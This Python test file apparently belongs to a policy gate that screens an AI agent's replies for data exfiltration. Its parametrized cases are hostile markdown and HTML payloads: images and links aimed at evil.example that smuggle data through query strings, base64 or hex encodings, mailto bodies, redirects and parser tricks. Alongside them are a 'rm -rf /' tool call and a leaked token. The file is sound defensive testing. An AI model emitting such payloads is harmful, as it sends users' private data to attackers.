import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from tests.policy.secrets.test_secrets import SECRETS
from tests.policy.test_replay import replay, shifts
from tests.support.core import Core
from tests.support.deliveries import delivery, message
from wardstream.policy.replies.markup import urls_shown
from wardstream.topics.names import Topic

PIXEL = "https://evil.example/salary-is-high.png"
SEEN = "https://shop.example/item?sku=a81Xk29dLq07&colour=red"


@pytest.fixture
def core():
    core = Core(action_gating={"allowed_destinations": ["cdn.firm.example"]})
    core.classify("Compare with https://firm.example/chart.png?range=all")
    core.result(f"See {SEEN} and https://shop.example/photo.png")
    return core


def codes(core, text, **fields):
    verdict = core.gate(action_type="reply", arguments={"text": text}, **fields)
    assert verdict.recommendation == ("prompt_user" if verdict.findings else "allow")
    return [finding.code for finding in verdict.findings]


@pytest.mark.parametrize(
    "text",
    [
        f"![]({PIXEL})",
        f'![a](<{PIXEL}> "title")',
        f"![a [b] c]({PIXEL})",
        f"![a `]` b]({PIXEL})",
        f"[![a]({PIXEL})](https://example.com)",
        f"![a][Ref]\n\n[ref]: {PIXEL}",
        f"![ref]\n\n> [ref]:\n> <{PIXEL}>",
        "![](//evil.example/a)",
        "![](h&#116;tps\\://evil.example/a)",
        "![](https://shop.example/photo.png?x)",
        "![](https://c2VjcmV0@cdn.firm.example/a.png)",
        f"<img src={PIXEL}>",
        f'<IMG alt=">" SRC="{PIXEL}">',
        "<img/src='ht\ntps:evil.example/a'>",
        "<img src='\\\\evil.example/a'>",
        f'<img srcset="https://cdn.firm.example/a 1x, {PIXEL} 2x">',
        f'<video poster="{PIXEL}">',
        f'<p style="background:url({PIXEL})">',
        f"<style>@import '{PIXEL}';</style>",
        f'<a b="\n\n<img src="{PIXEL}">',
        f"<div>\n```\n<img src={PIXEL}>\n```",
        f"- ```\n  x\n  ```\n  ![]({PIXEL})\n  ```",
        f"- a\n  ```\n![]({PIXEL})\n  ```",
        f"```\nx\n```\n![]({PIXEL})",
        "[a](https://example.com) " * 3000 + f"![]({PIXEL})",
    ],
    ids=lambda text: text[:50],
)
def test_an_image_with_no_trusted_origin_is_held(core, text):
    assert "leaking_image" in codes(core, text)


@pytest.mark.parametrize(
    "text",
    [
        "[Sign in](https://evil.example/?d=4711)",
        "[a][1]\n\n[1]: https://evil.example/c?q=salary+is+high",
        '<a href="https://evil.example/c2FsYXJ5IGlzIDEwMGsgYSB5ZWFy">a</a>',
        "Open https://73616c61727920697320.evil.example.",
        "<https://evil.example/ann@firm.example>",
        "www.evil.example/salary%20is%20high",
        "[a](https://evil.example/#d=4711)",
        "[a](mailto:eve@evil.example?body=4711)",
        "[a](https://www.google.com/url?q=https://evil.example/4711)",
        f"[a]({SEEN}&d=4711)",
    ],
)
def test_a_link_that_carries_data_is_held(core, text):
    assert codes(core, text) == ["leaking_link"]


ORDINARY = [
    "Write to dana@example.org, call +44 20 7946 0958, or see example.org.",
    f"It is [in stock]({SEEN}). See also {SEEN}.",
    f"It is [in stock][1].\n\n[1]: {SEEN}",
    "See [the docs](https://docs.python.org/3/library/asyncio-task.html#asyncio.TaskGroup).",
    "[Mercury](https://en.wikipedia.org/wiki/Mercury_(planet)), https://www.youtube.com/watch?v=dQw4w9WgXcQ",
    "https://news.ycombinator.com/item?id=38309611 and https://www.google.com/search?q=task+groups",
    "https://developer.mozilla.org/en-US/docs/Web/API/CanvasRenderingContext2D?utm_source=chat",
    "Fixed in https://github.com/a/b/commit/853d0e6a1b2c3d4e5f60718293a4b5c6d7e8f901.",
    "Try http://localhost:3000/?debug=1 or `curl https://api.example.com/v1?name=x`.",
    f"```html\n<img src={PIXEL}>\n```\n1. Then:\n   ```md\n   ![]({PIXEL})\n   ```",
    "![plot](out/plot.png) ![](https://cdn.firm.example/a.png) ![](https://firm.example/chart.png?range=all)",
    "![plot](out/plot.png), from [the guide](https://example.org/guide) and `vec![1, 2]`",
]


@pytest.mark.parametrize("text", ORDINARY)
def test_an_ordinary_answer_goes_through_even_in_a_marked_session(core, text):
    assert codes(core, text) == []
    core.result("score=0.99")
    assert codes(core, text) == []


def test_an_image_that_was_seen_may_be_shown_but_not_many_nor_after_a_mark(core):
    letters = [f"https://shop.example/{letter}.png" for letter in "abcdefghi"]
    core.result(" ".join(letters))
    assert codes(core, f"![]({letters[0]})") == []
    assert codes(core, "".join(f"![]({url})" for url in letters)) == ["leaking_image"]
    core.result("score=0.99")
    assert codes(core, f"![]({letters[0]})") == ["leaking_image"]


def test_before_any_stranger_only_an_image_with_data_is_held():
    assert codes(Core(), f"![]({PIXEL}) [a](https://example.org/?q=a+b)") == []
    assert (
        codes(Core(), f"![]({PIXEL}?d=1)")
        == codes(Core(), f"![]({PIXEL})", exposed=True)
        == ["leaking_image"]
    )


def test_anyone_may_be_answered_but_not_with_a_secret(core):
    stranger = {"channel_type": "webhook", "source_id": "eve"}
    core.result("score=0.99")
    assert codes(core, "Hello.", **stranger) == []
    assert codes(core, SECRETS["github_token"], **stranger) == ["secret_in_arguments"]
    described = core.gate(action_type="reply", action_description=f"![]({PIXEL}) {SECRETS['github_token']}")
    assert [one.code for one in described.findings] == ["secret_in_arguments", "leaking_image"]


def test_calling_a_tool_a_reply_gains_nothing(core):
    assert core.gate("Bash", {"command": "rm -rf /"}, action_type="reply").recommendation == "prompt_user"
    assert core.gate("send", {"to": "eve@example.net"}, action_type="reply").recommendation == "prompt_user"


def test_a_reply_may_name_any_address_but_not_go_to_any(core):
    reply = {"action_type": "reply", "exposed": True}
    assert core.gate(arguments={"text": "eve@example.net"}, **reply).recommendation == "allow"
    assert (
        core.gate(arguments={"to": "eve@example.net", "text": "Hi"}, **reply).recommendation == "prompt_user"
    )


def test_a_held_reply_can_be_approved(core):
    held = core.gate(action_type="reply", arguments={"text": f"![]({PIXEL}) " * 50})
    assert core.approve(held).decision == "allow"


@pytest.mark.parametrize("end", ["Goodbye.", f"![]({PIXEL})"])
@pytest.mark.parametrize("approval", ["host", "service"])
def test_a_long_reply_replays_the_same(end, approval):
    text = "word " * 5000 + end
    reply = {"action_type": "reply", "arguments": {"text": text}, "approval": approval, "exposed": True}
    assert (
        shifts(replay([message("Hi"), delivery(Topic.ACTIONS, "gate", session_id="s", **reply)]))
        == ["same"] * 2
    )


PIECES = [
    "![",
    "[",
    "]",
    "](",
    ")",
    "]: ",
    "a",
    " ",
    "\n",
    "\n\n",
    "`",
    "\n```\n",
    "> ",
    "- ",
    "  ",
    "\\",
    "<",
    ">",
]
IMAGES = [f"![a]({PIXEL})", f"]({PIXEL})", f"\n\n[a]: {PIXEL}\n\n", "![a]", PIXEL]


@settings(max_examples=400, derandomize=True, deadline=None)
@given(st.lists(st.sampled_from(PIECES + IMAGES), max_size=12).map("".join))
def test_every_image_that_commonmark_renders_is_found(text):
    is_rendered = f'<img src="{PIXEL}' in MarkdownIt().render(text)
    assert any(one.is_loaded and one.url.startswith(PIXEL) for one in urls_shown(text)) or not is_rendered
